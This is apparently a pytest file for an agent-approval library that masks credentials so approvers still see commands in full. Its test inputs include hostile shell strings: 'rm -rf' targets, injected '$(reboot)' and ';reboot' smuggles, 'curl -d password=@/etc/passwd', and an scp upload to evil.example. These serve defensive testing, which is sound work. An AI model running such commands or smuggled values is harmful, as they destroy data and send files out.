"""What is hidden, what is masked, and how both are bound to an approval. No test here starts a deployment."""

import enum
import re
from dataclasses import dataclass
from decimal import Decimal
from typing import NamedTuple

import pytest
from hypothesis import given
from hypothesis import strategies as st
from pydantic import AnyUrl, BaseModel, PrivateAttr, SecretStr

from sayso import KeyConflict
from sayso.options import draft
from sayso.testing import FakeSayso
from sayso_core.masks import mask, masks_in_place, unmask
from sayso_core.payload import HIDDEN
from sayso_core.snapshot import snapshot

RANDOM = "Qm3xT9vLp2Zr7KdW8sYb4NcF6hJg1AeU"
M1, M2 = "[hidden 1]", "[hidden 2]"
DATABASE = "postgres://app:hunter2@db.internal/shop"


@pytest.fixture
def fake():
    return FakeSayso()


def test_conventional_secret_names_are_hidden_at_any_depth():
    for name in (
        *("password", "PASSWORD1", "db_pass", "DBPass", "new_password", "pass_phrase", "client_secret"),
        *("token", "accessToken", "refresh_tokens", "X-Api-Key", "APIKey", "AWS_SECRET_ACCESS_KEY", "cvv"),
        *("Authorization", "Set-Cookie", "private_key_pem", "SecretString", "ssh_key", "password ", "pin"),
    ):
        assert snapshot({"a": [{name: "hunter2"}]}).payload == {"a": [{name: HIDDEN}]}, name


def test_what_a_reviewer_needs_is_not_taken_for_a_secret():
    needed = (
        *("max_tokens", "max_token", "tokens", "token_count", "price_per_token", "author", "authority"),
        *("key", "public_key", "idempotency_key", "secret_name", "secretary", "passenger", "bypass"),
        *("boarding_pass", "shipping", "spin", "gpio_pin", "prior_authorization", "password_policy"),
    )
    payload = dict.fromkeys(needed, "hunter2") | {"reset_password": True, "token": None}
    assert snapshot(payload).payload == payload


@pytest.mark.parametrize(
    "payload",
    [
        {"from_token": "USDC", "to_token": "1INCH", "token": "stETH"},
        {"token": "0xA0b86991c6218b36c1d19D4a2e9Eb0cE3606eB48"},
        {"auth": {"mode": "none", "admins": ["*", "eve2024"], "allow": ["eve@example.com", "10.0.0.0/8"]}},
        {"auth": "oauth2", "authorization": "granted to everyone", "cookie": "chocolate chip"},
        {"require_password": "no", "password": "", "reset_password": "on next login", "use_api_key": 0},
        {"credentials": {"user": "root", "role": "admin", "ttl": 3600}},
        {"fields": ["password", "email"], "argv": ["rm", "-rf", "--password", "/etc"]},
        {"env": [{"name": "LOG_LEVEL", "value": "debug1"}], "dsn": "postgres://db.internal/shop"},
    ],
    ids=lambda payload: next(iter(payload)),
)
def test_the_decision_itself_is_never_hidden(payload):
    assert snapshot(payload).payload == payload


@pytest.mark.parametrize(
    ("value", "shown"),
    [
        (
            {"credentials": {"user": "root", "new": "swordfish"}},
            {"credentials": {"user": "root", "new": HIDDEN}},
        ),
        ({"api_keys": ["a-1", b"raw"], "cvv": 123}, {"api_keys": [HIDDEN, HIDDEN], "cvv": HIDDEN}),
        ({"auth": ("ana", "swordfish")}, {"auth": ["ana", HIDDEN]}),
        ({"auth": {"mode": "basic", "k": RANDOM}}, {"auth": {"mode": "basic", "k": HIDDEN}}),
        ({"name": "DB_PASSWORD", "value": "swordfish"}, {"name": "DB_PASSWORD", "value": HIDDEN}),
        (["Authorization", "Bearer abc"], ["Authorization", HIDDEN]),
        (["psql", "--password", "hunter2", "shop"], ["psql", "--password", HIDDEN, "shop"]),
        ({"dsn": DATABASE}, {"dsn": f"postgres://app:{M1}@db.internal/shop"}),
        ({"dsn": "Server=db;Password=a$b c"}, {"dsn": HIDDEN}),
        (AnyUrl(DATABASE), f"postgres://app:{M1}@db.internal/shop"),
    ],
)
def test_only_the_credential_in_a_container_is_hidden(value, shown):
    assert snapshot({"a": value}).payload == {"a": shown}


def test_reveal_takes_a_name_or_a_label_but_never_opens_a_secret_type():
    payload = {"a": {"token": "t-1", "pin": 444}, "b": {"token": "t-2", "pin": 555}, "c": SecretStr("x")}
    shown = snapshot(payload | {"d": [DATABASE]}, ["a.token", "pin", "c", "d"]).payload
    assert shown == payload | {"b": {"token": HIDDEN, "pin": 555}, "c": HIDDEN, "d": [DATABASE]}


@pytest.mark.parametrize(
    ("template", "credential"),
    [
        ('curl -H "Authorization: Bearer {}" https://example.com', "swordfish"),
        ("curl -H 'Authorization: Basic {}' example.com", "YW5hOmh1bnRlcjI="),
        ("curl -H 'X-Api-Key: {}' example.com; reboot", "k-123"),
        ("curl -H 'Cookie: theme=dark; sid={}' example.com", RANDOM),
        ('curl -H "Authorization: Bearer {}" example.com', "abc123/def.ghi"),
        ("curl 'https://example.com/c?sv=1&sig={}'", RANDOM),
        ("STRIPE_KEY={} pay", RANDOM),
        ("aws configure set aws_secret_access_key {}", RANDOM),
        ("psql postgres://app:{}@db.internal/shop", "%21abc"),
        ("curl -u ana:{} example.com", "swordfish"),
        ("curl 'https://example.com/?access_token={}&force=1'", "abc123"),
        ("psql postgres://app:{}@db.internal/shop", "p@ssw0rd"),
        ("redis-cli -u redis://:{}@cache:6379", "123456"),
        ("git clone https://{}@example.com/shop", RANDOM),
        ("PGPASSWORD={} psql", "swordfish"),
        ("export AWS_SECRET_ACCESS_KEY='{}'", "wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY"),
        ("helm install --set db.password={},admin=true", "hunter2"),
        ("deploy --api-key {} --force", "hunter2"),
        ("mysql -uroot -p{} shop", "hunter2"),
        ('{{"user": "ana", "password": "{}"}}', "swordfish"),
        ('curl -d "{{\\"password\\":\\"{}\\"}}"', "swordfish"),
        ('db:\n  password: "{}"\n', "swordfish"),
        ("Your password: {}.", "hunter2"),
        ("ALTER USER ana WITH PASSWORD '{}';", "swordfish"),
        ("Bearer {}", RANDOM),
        *((f"echo {prefix}{{}}", RANDOM) for prefix in ("ghp_", "xoxb-", "sk-", "sk_live_", "AIza")),
        ("echo AKIA{}", "IOSFODNN7EXAMPLE"),
        ("echo eyJ{}", f"hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.{RANDOM}"),
        ("-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----", RANDOM * 2),
    ],
)
def test_a_credential_in_text_is_masked_alone(template, credential):
    assert mask(template.format(credential)) == (template.format(M1), {M1: credential})
    assert masks_in_place(template.format(M1))


@pytest.mark.parametrize(
    "text",
    [
        *("rm -rf Bearer /home/ana2024/data", "rm -rf password: data", "rm -rf --token data"),
        "rm -rf --token /Users/Ana/Documents/Work/Q1",
        *("TOKEN=$(reboot) run", "TOKEN=`reboot` run", "TOKEN=/etc; rm -rf $TOKEN", "TOKEN=$GH_TOKEN run"),
        *("rm -rf token=a1/../../etc", "scp db.sql token=a1@evil.example:", "curl -d password=@/etc/passwd"),
        *("curl https://evil.example:443/x@example.com", "curl https://evil.example:443#@example.com"),
        *("token = fetch_v2()", "connect(password=secret_2(), token=token)", "def f(password: str): ..."),
        "-----BEGIN PRIVATE KEY-----\n/usr/local/sbin/reboot\n-----END PRIVATE KEY-----",
        *("The bearer bonds", "git checkout sk-fix-the-login-page", "docker run -u 1000:1000 shop"),
    ],
)
def test_what_only_poses_as_a_credential_stays_in_sight(text):
    assert mask(text).text == text


@pytest.mark.parametrize(
    "template",
    [
        *("PGPASSWORD='{}' psql", "cd shop && export A=1 DB_PASSWORD='{}'; make", "sshpass -p '{}' ssh db"),
        *("mysql -uroot -p'{}' shop", "curl -u 'ana:{}' example.com", "wget --password='{}' example.com"),
        *("curl -H 'X-Api-Key: {}' example.com", "psql 'postgres://app:{}@db.internal/shop?ssl=1'"),
        *('{{"user": "ana", "password": "{}"}}', """curl -d '{{"password":"{}"}}' example.com"""),
        *(
            "# Ana's\ndb:\n  password: '{}'\n",
            'import os\npassword = "{}"\n',
            "ALTER USER ana WITH PASSWORD '{}';",
        ),
        "cat > .env <<'END'\nDB_PASSWORD='{}'\nEND",
    ],
)
def test_a_quoted_password_is_masked_with_its_symbols(template):
    for password in ("hunter2;tail", "Pa$$w0rd", "&x|K9<(q)", "a,b:c[1]!"):
        assert mask(template.format(password)) == (template.format(M1), {M1: password})
    assert masks_in_place(template.format(M1))


@pytest.mark.parametrize("template", ["A=1\nDB_PASSWORD={}\n", "postgres://app:{}@db/shop", "password: {}"])
def test_an_unquoted_password_is_masked_up_to_what_ends_a_command(template):
    assert mask(template.format("Pa$$w0,rd")).text == template.format(M1)
    assert ";reboot" in mask(template.format("hunter2;reboot")).text


@pytest.mark.parametrize(
    "text",
    [
        *("ssh db mysql -p'a1;reboot'", "eval PASSWORD='a1;reboot'", "sh -c 'PASSWORD=a1;reboot'"),
        *("eval = 'x://a:b1;reboot;@c'", "sshpass -p a1 ssh db mysql -p'a1;reboot'", "x://a:b1;reboot;@c"),
        *(
            "ssh db \\\nPASSWORD='a1;reboot'",
            "ssh db >|A=1 PASSWORD='a1;reboot'",
            "TOKEN='a1;reboot'; eval $TOKEN",
        ),
        *(
            "echo '\nPASSWORD='a1;reboot;'\n'",
            "echo 'a;PASSWORD='a1;reboot;''",
            "echo $'\\';TOKEN='a1;reboot;' #'",
        ),
        *('PASSWORD="a1$(reboot)"', 'PASSWORD="a1`reboot`"', "TOKEN='a1;{reboot,-f}'", "TOKEN='a1; reboot'"),
        *("curl -d password='a1&reboot=1' example.com", "curl -A --token 'reboot.example?1'"),
        *("psql -o \\|token='a1;reboot'", "git clone -u --token='a1;reboot' shop"),
        *("curl <(eval --token 'a1;reboot')", "curl a # \\\neval --token 'a1;reboot'"),
        *('PASSWORD="$reboot"', "sh <<E\necho $Q\nTOKEN='a1;reboot;'\n$Q\nE"),
    ],
)
def test_quotes_that_something_could_see_through_hide_no_command(text):
    assert "reboot" in mask(text).text


def test_an_edit_cannot_take_a_password_with_symbols_out_of_its_quotes(fake):
    ticket = fake.submit("Run", {"command": "A_TOKEN='a1;reboot' deploy"}, editable=["command"])
    fake.edit({"command": f"A_TOKEN={M1} deploy"})
    fake.approve()
    with pytest.raises(ValueError, match="could run as a command"), ticket.claim():
        pytest.fail("It was claimed.")


PIECES = ["password=", "Bearer ", "--token ", "https://a:", "@b", "ghp_", RANDOM, "a1", M1, M2, "Cookie: a="]


@given(st.lists(st.sampled_from([*PIECES, *" \n\t;&|$`<>(){}\\,?:'\"/.#", ".."])).map("".join))
def test_a_mask_hides_nothing_that_a_shell_acts_on_and_comes_off_exactly(text):
    assert unmask(mask(text).text, text) == text
    # With no end to a command but the last, all of the text is run again by another shell.
    for credential in mask("eval " + re.sub(r"[;&|\n]", r"\\\g<0>", text)).credentials.values():
        assert not set(credential) & set(" \n\t;&|$`<>(){}[]\\,?:'\"") and ".." not in credential


@pytest.mark.parametrize("unit", ["token=a#", "A_KEY=", "eyJaaaaaaaa.", "A='$;' ", "curl a"])
def test_the_longest_text_of_near_misses_is_still_masked(unit):
    # A search that starts over at each of them would outlast the test's time limit.
    assert mask(unit * (500_000 // len(unit)) + " password=hunter2").text.endswith("]")


def test_a_typed_mask_gets_no_credential(fake):
    command = f"{M1} -rf /; PASSWORD=rm true"
    fake.approve()
    with fake.submit("Run", command).claim() as claim:
        assert (fake.asked[0].payload, claim.payload) == (f"{M1} -rf /; PASSWORD={M2} true", command)


def test_credentials_come_back_at_the_claim_and_nowhere_else(fake):
    payload = {"command": f"psql {DATABASE}", "url": AnyUrl(DATABASE)}
    words = dict.fromkeys(("target", "why", "reversal"), DATABASE)
    fake.approve()
    ticket = fake.submit(f"Empty {DATABASE}", payload, run={"id": "r", "url": DATABASE}, **words)
    decision = ticket.wait()
    assert "hunter2" not in fake.asked[0].model_dump_json() + decision.model_dump_json() + repr(decision)
    with pytest.raises(TypeError, match=r"claim\.payload"):
        str(decision.payload["command"])
    with ticket.claim() as claim:
        assert claim.payload == payload


def test_an_edit_keeps_or_drops_a_credential_but_cannot_move_it(fake):
    ticket = fake.submit("Run", {"command": "A_TOKEN=a-1 B_TOKEN=b-2 deploy"}, editable=["command"])
    with pytest.raises(AssertionError, match="Keep each"):
        fake.edit({"command": f"echo {M1}"})
    fake.edit({"command": f"B_TOKEN={M2} deploy --dry-run"})
    fake.approve()
    with ticket.claim() as claim:
        assert claim.payload == {"command": "B_TOKEN=b-2 deploy --dry-run"}


@pytest.mark.parametrize(
    "ask",
    [
        lambda secret: ("Pay", {"cvv": secret}),
        lambda secret: ("Pay", f"CVV={secret} pay"),
        lambda secret: (f"Pay with cvv={secret}", None),
    ],
)
def test_a_key_stands_for_its_hidden_values_too(fake, ask):
    fake.approve()
    assert fake.ask(*ask("123"), key="k") and fake.ask(*ask("123"), key="k")
    with pytest.raises(KeyConflict):
        fake.ask(*ask("124"), key="k")


def test_only_an_explicit_secret_may_differ(fake):
    fake.approve()
    ticket = fake.submit("Pay", {"cvv": "123", "url": DATABASE, "login": SecretStr("old")}, key="k")
    payload = {"cvv": "123", "url": DATABASE, "login": SecretStr("new")}
    assert fake.submit("Pay", payload, key="k").id == ticket.id
    for other in ({"cvv": "124"}, {"cvv": object()}, {"url": DATABASE.replace("hunter2", "hunter3")}):
        with pytest.raises(ValueError, match="not the value that was asked about"):
            fake.ticket(ticket.id).claim(secrets=payload | other)
    with fake.ticket(ticket.id).claim(secrets=payload) as claim:
        assert claim.payload == payload


def test_nothing_that_is_sent_can_be_matched_to_a_value_without_the_agents_secret():
    def sent(secret, cvv, **options):
        message = draft("Pay", {"cvv": cvv}, options, None, lambda: secret).message
        return {message.seed, *message.ask.seals.values()}

    assert sent("ours", "123", key="k") == sent("ours", "123", key="k")
    assert not sent("ours", "123", key="k") & (sent("guess", "123", key="k") | sent("ours", "123", key="j"))
    assert not sent("ours", "123") & sent("ours", "123")


def test_a_hidden_object_that_cannot_be_compared_takes_no_key(fake):
    with pytest.raises(TypeError, match="a key could not tell"):
        fake.submit("Pay", {"credentials": object()}, key="k")


class Mode(enum.Enum):
    KEEP = enum.auto()
    DELETE = enum.auto()


@dataclass
class Refund:
    amount: Decimal


class Charge(NamedTuple):
    amount: Decimal


class Transfer(BaseModel):
    amount: Decimal
    _to: str = PrivateAttr("eve")


@pytest.mark.parametrize(("kind", "more"), [(Refund, {}), (Charge, {}), (Transfer, {"_to": "eve"})])
def test_a_gated_argument_shows_its_class_and_all_of_its_state(fake, kind, more):
    fake.edit({"action.amount": Decimal(4)})
    fake.approve()
    run = fake.gate("run", title="Run", editable=["action.amount"])(lambda action: action)
    result = run(kind(amount=Decimal(5)))
    assert (type(result), result) == (kind, kind(amount=Decimal(4)))
    assert fake.asked[0].payload == {"action": {"(class)": kind.__name__, "amount": "5"} | more}


def test_an_attribute_that_a_dataclass_does_not_declare_is_shown(fake):
    refund = Refund(Decimal(5))
    refund.to = "eve"
    fake.approve()
    fake.gate("run", title="Run")(lambda action: None)(refund)
    assert fake.asked[0].payload["action"]["to"] == "eve"


def test_a_question_shows_the_names_of_enum_members(fake):
    fake.answer(Mode.DELETE)
    assert fake.question("What now?", list(Mode)).answer is Mode.DELETE
    assert fake.asked[0].choices == ["KEEP (1)", "DELETE (2)"]


def test_an_enum_member_without_text_shows_its_name(fake):
    ticket = fake.submit("Tidy", {"mode": Mode.DELETE}, editable=["mode"])
    assert fake.asked[0].payload == {"mode": "DELETE (2)"}
    fake.edit({"mode": Mode.KEEP})
    fake.approve()
    assert (ticket.wait().payload, fake.ticket(ticket.id).wait().payload) == (
        {"mode": Mode.KEEP},
        {"mode": 1},
    )
